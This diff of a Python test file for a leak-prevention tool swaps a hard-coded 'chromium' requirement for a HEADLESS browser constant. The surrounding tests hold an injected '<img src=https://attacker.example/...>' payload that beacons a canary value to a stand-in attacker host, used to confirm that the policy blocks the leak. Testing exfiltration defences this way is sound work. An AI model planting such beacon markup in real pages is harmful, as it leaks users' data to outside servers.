@@ -8,6 +8,7 @@ from outgate._drill.loading import load_cases
 from outgate._errors import UsageError
 from tests.drill.harness import drill, only, outcomes
 from tests.support import needs, run_outgate
+from tests.support.browser import HEADLESS
 from tests.support.programs import ROOT
 
 CASE = """\
@@ -25,7 +26,7 @@ def test_the_manuals_case_runs_and_a_loose_policy_shows_its_leaks(tmp_path):
     (tmp_path / "policy.yaml").write_text("profiles: {loose: {taint: alert}}")
     done, cases = drill(
         tmp_path,
-        *("--chromium", needs("chromium"), "--cases", "mine.yaml", "--allow", "attacker.example"),
+        *("--chromium", needs(HEADLESS), "--cases", "mine.yaml", "--allow", "attacker.example"),
         *("--policy", "policy.yaml", "--profile", "loose", *only("wiki-comment", "redirect-302", "form")),
         cwd=tmp_path,
     )
@@ -40,7 +41,7 @@ def test_the_manuals_case_runs_and_a_loose_policy_shows_its_leaks(tmp_path):
 def test_an_attack_that_the_shops_page_makes_by_itself_is_stopped(tmp_path):
     case = re.sub(r"steps:.*", "html: <img src=https://attacker.example/{{ mark }}>", CASE)
     (tmp_path / "mine.yaml").write_text(case.replace("canary", "mark"))
-    done, cases = drill(tmp_path, "--chromium", needs("chromium"), "--cases", tmp_path, *only("mine"))
+    done, cases = drill(tmp_path, "--chromium", needs(HEADLESS), "--cases", tmp_path, *only("mine"))
     assert (done.returncode, outcomes(cases)) == (0, {"mine": (False, True, "origin_not_allowed")})
 
 
@@ -50,7 +51,7 @@ def test_a_case_reaches_no_other_server_and_one_that_cannot_leak_spoils_the_cont
         f"[show: '<img src=x><iframe src={other.url()}></iframe>', open: 'http://127.0.0.1:{other.port}/']"
     )
     (tmp_path / "mine.yaml").write_text(re.sub(r"\[open.*", steps, CASE))
-    flags = ["--chromium", needs("chromium"), "--cases", tmp_path, "--no-proxy", *only("mine")]
+    flags = ["--chromium", needs(HEADLESS), "--cases", tmp_path, "--no-proxy", *only("mine")]
     done, cases = drill(tmp_path, *flags)
     assert (done.returncode, outcomes(cases)) == (3, {"mine": (False, False, "not_attempted")})
     assert "step 2 failed" in done.stdout and not other.connections
